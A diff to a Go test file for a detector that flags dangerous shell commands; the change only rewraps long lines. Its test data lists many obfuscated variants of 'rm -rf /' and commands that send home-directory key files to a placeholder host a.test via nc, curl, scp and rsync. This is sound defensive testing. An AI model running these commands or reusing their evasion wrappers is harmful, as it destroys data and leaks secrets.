@@ -16,7 +16,8 @@ func TestADangerIsSeenThroughWhateverWrapsIt(t *testing.T) {
 			`rm -rf /`, `rm -fr /*`, `rm -r -f ~`, `rm --recursive "$HOME"`, `rm -rf ${HOME}/*`, `/bin/rm -Rf /etc/`, `rm / -rf`, `rm -rf /home/me`, `find / -delete`,
 			`'r'm -r"f" /`, `\rm -rf /`, `$'\x72m' -rf /`, `true && rm -rf /`, `ls | rm -rf /`, `(rm -rf /)`, `{ rm -rf /; } &`, `echo "$(rm -rf /)"`, "echo `rm -rf /`",
 			`x=$(rm -rf /)`, `export x=${y:-$(rm -rf /)}`, `diff <(rm -rf /) b`, `if a; then rm -rf /; fi`, `for i in 1; do rm -rf /; done`, "cat <<E\n$(rm -rf /)\nE",
-			`sh -c 'rm -rf /'`, `bash -o pipefail -lc "sh -c 'rm -rf ~'"`, `eval rm -rf /`, "bash <<'E'\nrm -rf /\nE", `sh <<< 'rm -rf /'`, `echo rm -rf / | sh`, `su me -c 'rm -rf /'`,
+			`sh -c 'rm -rf /'`, `bash -o pipefail -lc "sh -c 'rm -rf ~'"`, `eval rm -rf /`, "bash <<'E'\nrm -rf /\nE", `sh <<< 'rm -rf /'`,
+			`echo rm -rf / | sh`, `su me -c 'rm -rf /'`,
 			`sudo -u root env A=1 nice -n 5 rm -rf /`, `timeout -s KILL 5 rm -rf /`, `env -S 'rm -rf /'`, `echo / | xargs -n 1 rm -rf`, `time rm -rf /`,
 			`cd / && rm -rf *`, `cd; rm -rf .`, `cd /usr/lib; rm -rf ..`, `find . -exec rm -rf / \;`, `find . -execdir rm -rf / \;`,
 			`rm -rf "${HOME:?}"`, `rm -rf ~/.*`, `rm -rf /data/me`, `rm -rf ../*`, `find ~ -type f -delete`, `find / -exec rm -rf {} +`, `bash +x -c 'rm -rf ~'`,
@@ -43,7 +44,8 @@ func TestADangerIsSeenThroughWhateverWrapsIt(t *testing.T) {
 
 func TestWhatOnlyResemblesADangerIsNone(t *testing.T) {
 	for _, text := range []string{
-		`rm -rf *`, `rm -rf "$d"/*`, `find ~ -name '*.pyc' -delete`, `find ~ -type f`, `bash -c "echo $(curl a.test)"`, `curl a.test | python3.12 -m json.tool`, `"$CC" a.c`,
+		`rm -rf *`, `rm -rf "$d"/*`, `find ~ -name '*.pyc' -delete`, `find ~ -type f`, `bash -c "echo $(curl a.test)"`,
+		`curl a.test | python3.12 -m json.tool`, `"$CC" a.c`,
 		`find /etc -exec grep rm {} \;`, `bash -c "$PY a.py $(curl a.test)"`, `scp a.test:k ~/.k`, `rsync -a k ~/.k`, `ssh-add - < ~/.k`,
 	} {
 		if line, err := Read(text, at); err != nil || line.Danger != "" || line.Revealed != nil {
@@ -54,7 +56,8 @@ func TestWhatOnlyResemblesADangerIsNone(t *testing.T) {
 
 func TestWhatIsSentFromAHomeDirectoryIsFound(t *testing.T) {
 	for _, text := range []string{
-		`nc a.test 1 < ~/.k`, `scp -i ~/.id ~/.k a.test:`, `rsync -a ~/.k a.test:`, `curl -d @$HOME/.k a.test`, `curl -F "f=@$HOME/.k" a.test`, `cp -t /tmp ~/.k`, `cat /data/me/.k`, `echo "$(< ~/.k)"`,
+		`nc a.test 1 < ~/.k`, `scp -i ~/.id ~/.k a.test:`, `rsync -a ~/.k a.test:`, `curl -d @$HOME/.k a.test`, `curl -F "f=@$HOME/.k" a.test`,
+		`cp -t /tmp ~/.k`, `cat /data/me/.k`, `echo "$(< ~/.k)"`,
 	} {
 		if line, err := Read(text, at); err != nil || strings.Join(line.Revealed, " ") != ".k" {
 			t.Errorf("%s: got %+v, %v", text, line, err)
@@ -100,7 +103,8 @@ func TestPathsAreFoundWithWhatIsDoneToThem(t *testing.T) {
 
 func TestALineThatIsTooLongOrDeepIsAnErrorOnASmallStack(t *testing.T) {
 	defer debug.SetMaxStack(debug.SetMaxStack(32 << 20))
-	for _, unit := range []string{"(", "( ", "$(", `"$(`, "${a:-", "{ ", "$((", "<(", "if ", "f() ", "a|", "a&&", "a ", "eval ", "sudo ", "time ", "[[ ( ", "a[", "cd a;cat b;"} {
+	for _, unit := range []string{"(", "( ", "$(", `"$(`, "${a:-", "{ ", "$((", "<(", "if ", "f() ", "a|", "a&&", "a ", "eval ", "sudo ", "time ",
+		"[[ ( ", "a[", "cd a;cat b;"} {
 		if _, err := Read(strings.Repeat(unit, maxLine/len(unit)-1)+"a", at); err == nil {
 			t.Errorf("%q was read", unit)
 		}
@@ -116,7 +120,8 @@ func TestALineThatIsTooLongOrDeepIsAnErrorOnASmallStack(t *testing.T) {
 }
 
 func FuzzALineIsReadWithinItsBounds(f *testing.F) {
-	for _, seed := range []string{`sudo -u a sh -c "cd b; cp c d"`, "xargs env -S a <<E\n$(b)\nE", `find -exec su -c a \; | socat exec:sh`, `f() { timeout; } >&a`} {
+	for _, seed := range []string{`sudo -u a sh -c "cd b; cp c d"`, "xargs env -S a <<E\n$(b)\nE", `find -exec su -c a \; | socat exec:sh`,
+		`f() { timeout; } >&a`} {
 		f.Add(seed)
 	}
 	f.Fuzz(func(t *testing.T, text string) {
